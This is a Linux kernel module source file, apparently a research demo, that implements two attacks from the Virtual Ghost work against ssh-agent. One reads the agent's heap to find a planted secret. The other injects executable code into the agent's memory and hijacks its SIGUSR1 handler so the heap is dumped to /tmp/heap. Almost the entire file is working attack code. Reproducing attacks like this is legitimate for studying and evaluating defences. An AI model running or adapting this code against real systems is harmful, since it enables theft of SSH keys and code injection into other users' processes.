// The two attacks on ssh-agent from Virtual Ghost. Each goes for a secret that was planted in the
// agent's heap, as the comment of its key.
#include <linux/kthread.h>
#include <linux/mman.h>
#include <linux/uaccess.h>
#include <linux/workqueue.h>

#include "ghost_victim.h"

static const char kMarker[] = "planted-secret-";

static int read_heap(struct task_struct* victim) {
  const unsigned long size = victim->mm->brk - victim->mm->start_brk;
  char* copy = kvzalloc(size + 1, GFP_KERNEL);
  const char* found = NULL;
  unsigned long i;

  if (!copy) {
    return -ENOMEM;
  }
  access_process_vm(victim, victim->mm->start_brk, copy, size, 0);
  for (i = 0; !found && i < size; ++i) {
    found = str_has_prefix(copy + i, kMarker) ? copy + i : NULL;
  }
  pr_info("the module read: %.23s\n", found ?: "no secret");
  kvfree(copy);
  return 0;
}

// A handler that writes the heap to /tmp/heap, and where it returns to. Its last two words are the
// heap's place and size.
extern const char handler[], handler_return[], handler_end[];
asm(".pushsection .rodata\n"
    "handler: lea 1f(%rip), %rdi; mov $0600, %esi; mov $85, %eax; syscall\n"           // creat
    "mov %eax, %edi; mov 2f(%rip), %rsi; mov 3f(%rip), %rdx; mov $1, %eax; syscall\n"  // write
    "ret\n"
    "handler_return: mov $15, %eax; syscall\n"  // rt_sigreturn
    "1: .asciz \"/tmp/heap\"\n"
    "2: .quad 0\n"
    "3: .quad 0\n"
    "handler_end:\n"
    ".popsection");

// On a kernel thread, since only that can borrow an address space.
static long map_handler(void* space) {
  struct mm_struct* mm = space;
  const unsigned long heap[] = {mm->start_brk, mm->brk - mm->start_brk};
  const size_t size = handler_end - handler - sizeof heap;
  char __user* code;

  kthread_use_mm(mm);
  code = (char __user*)vm_mmap(NULL, 0, PAGE_SIZE, PROT_READ | PROT_WRITE | PROT_EXEC,
                               MAP_PRIVATE | MAP_ANONYMOUS, 0);
  if (copy_to_user(code, handler, size) || copy_to_user(code + size, heap, sizeof heap)) {
    code = NULL;
  }
  kthread_unuse_mm(mm);
  return (long)code;
}

static int inject_handler(struct task_struct* victim) {
  const long code = work_on_cpu(0, map_handler, victim->mm);

  if (!code) {
    return -EFAULT;
  }
  victim->sighand->action[SIGUSR1 - 1].sa =
      (struct sigaction){.sa_handler = (__sighandler_t)code,
                         .sa_flags = SA_RESTORER,
                         .sa_restorer = (__sigrestore_t)(code + (handler_return - handler))};
  return send_sig(SIGUSR1, victim, 1);
}

static int __init ghost_agent_init(void) {
  static const struct attack kAttacks[] = {{"read", read_heap}, {"signal", inject_handler}, {}};

  return run_attack(kAttacks);
}
module_init(ghost_agent_init);

MODULE_DESCRIPTION("sva-emu demo: looks for a planted secret in ssh-agent");
MODULE_LICENSE("GPL");
